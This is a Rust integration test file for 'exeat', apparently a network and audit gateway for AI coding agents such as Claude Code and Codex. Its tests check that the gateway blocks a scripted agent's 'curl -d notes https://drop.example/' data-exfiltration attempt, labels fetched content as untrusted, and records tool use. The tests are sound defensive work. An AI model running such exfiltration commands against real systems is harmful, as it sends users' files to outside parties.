//! The blocks of `docs/recipes.md`, typed into a shell for the real Claude Code and Codex.

use exeat_lab::{Account, Lab, Origin, User, text};
use serde_json::{Value, json};

use crate::agents::with_agents;
use crate::models::{self, DONE};
use crate::provider::Tool;
use crate::support::fake_key;

const PAGE: &str = include_str!("../../../../docs/recipes.md");

/// Runs the agent's block that has these words. Its last line starts the agent, here for one task.
async fn follow(user: &Account, tool: Tool, words: &str) {
    let (heading, task) = match tool {
        Tool::Claude => ("\n## Claude Code", "--allowedTools Bash,mcp__fetch,mcp__files -p Work."),
        Tool::Codex => ("\n## Codex", "exec --skip-git-repo-check --sandbox=danger-full-access Work."),
    };
    let blocks = PAGE.split_once(heading).unwrap().1.split("```sh\n").skip(1);
    let mut blocks = blocks.map(|rest| rest.split_once("\n```").unwrap().0);
    let block = blocks.find(|block| block.contains(words)).unwrap();
    // The lab has the server installed, and no registry.
    let block = block.replace("npx -y @modelcontextprotocol/server-filesystem", "mcp-server-filesystem");
    let output = user.bare(&["bash", "-ec", &format!("{block} {task}")]).await;
    println!("{}{}", output.text(), output.stderr);
    assert!(output.success().trim().ends_with(DONE));
}

/// A model that makes these calls. For Codex, the start of an MCP tool's name is its namespace.
fn model(lab: &Lab, tool: Tool, calls: &[(&'static str, Value)]) -> Origin {
    let item = |(name, input): &(&str, Value)| {
        let (namespace, name) = name.rsplit_once("__").map_or((None, *name), |(of, it)| (Some(of), it));
        json!({"type": "function_call", "namespace": namespace, "name": name, "arguments": input.to_string()})
    };
    match tool {
        Tool::Claude => models::anthropic(lab, calls.into()),
        Tool::Codex => models::openai(lab, calls.iter().map(item).collect()),
    }
}

fn with_exeat(user: Account) -> Account {
    let folder = user.binary.parent().unwrap().to_owned();
    user.on_path(folder)
}

fn as_a_client_of_serve(tool: Tool) {
    with_agents(User::Ordinary, async |lab: &Lab, user: Account| {
        let (user, key) = (with_exeat(user), fake_key("sk-", "api"));
        let drop = lab.site("drop.example").serve(async |_| text("thanks"));
        let post = "curl -s -d notes https://drop.example/ > answer.txt";
        let (call, variable) = match tool {
            Tool::Claude => (("Bash", json!({"command": post})), "ANTHROPIC_API_KEY"),
            Tool::Codex => (("exec_command", json!({"cmd": post, "login": false})), "OPENAI_API_KEY"),
        };
        let model = model(lab, tool, &[call]);
        let serve = user.bare(&[
            "sh",
            "-c",
            "export EXEAT_POLICY=~/.config/exeat/serve.yaml; exeat init 2>/dev/null && exec exeat serve 2>&1",
        ]);
        let mut gate = serve.env(variable, &key).env("SSL_CERT_FILE", user.folder.join("lab-ca.pem")).spawn();
        while !gate.line().await.contains(":8484") {}

        follow(&user, tool, "HTTPS_PROXY").await;
        let turn = model.requests().into_iter().rfind(|request| request.method == "POST").unwrap();
        assert!(turn.header("x-api-key").or(turn.header("authorization")).unwrap().ends_with(&key));
        assert!(user.read("answer.txt").contains("destination_not_allowed") && drop.requests().is_empty());
    });
}

fn with_mcp_servers(tool: Tool) {
    with_agents(User::Ordinary, async |lab: &Lab, user: Account| {
        let (roots, key) = (user.folder.join("lab-ca.pem"), fake_key("sk-", "api"));
        let policy = json!({"agents": {"main": {}}, "network": {"extra_roots": roots}});
        user.write("~/.config/exeat/policy.yaml", policy.to_string());
        let note = user.write("~/notes/plan.txt", "Water the ferns.");
        let user = with_exeat(user).env("NODE_EXTRA_CA_CERTS", &roots).env("SSL_CERT_FILE", &roots);
        let user = user.env("ANTHROPIC_API_KEY", &key).env("CODEX_API_KEY", &key);
        let _docs = lab.site("docs.example").serve(async |_| text("Ferns like shade."));
        let calls = [
            ("mcp__fetch__fetch", json!({"url": "https://docs.example/"})),
            ("mcp__files__read_text_file", json!({"path": note})),
        ];
        let model = model(lab, tool, &calls);

        follow(&user, tool, "mcp add").await;
        let turn = model.requests().into_iter().rfind(|it| it.uri.path().starts_with("/v1/")).unwrap();
        let told = String::from_utf8_lossy(&turn.body);
        for words in ["<untrusted-", "Ferns like shade.", "Water the ferns."] {
            assert!(told.contains(words), "the model was not told {words}");
        }
        assert!(!told.contains(r#""name":"WebFetch""#));
        let record = user.bare(&["exeat", "audit", "show", "--json"]).await.success();
        assert!(record.contains("docs.example") && record.contains("read_text_file"), "{record}");
    });
}

#[test]
fn claude_code_as_a_client_of_serve() {
    as_a_client_of_serve(Tool::Claude);
}

#[test]
fn codex_as_a_client_of_serve() {
    as_a_client_of_serve(Tool::Codex);
}

#[test]
fn claude_code_with_the_fetch_tool_and_a_wrapped_server() {
    with_mcp_servers(Tool::Claude);
}

#[test]
fn codex_with_the_fetch_tool_and_a_wrapped_server() {
    with_mcp_servers(Tool::Codex);
}
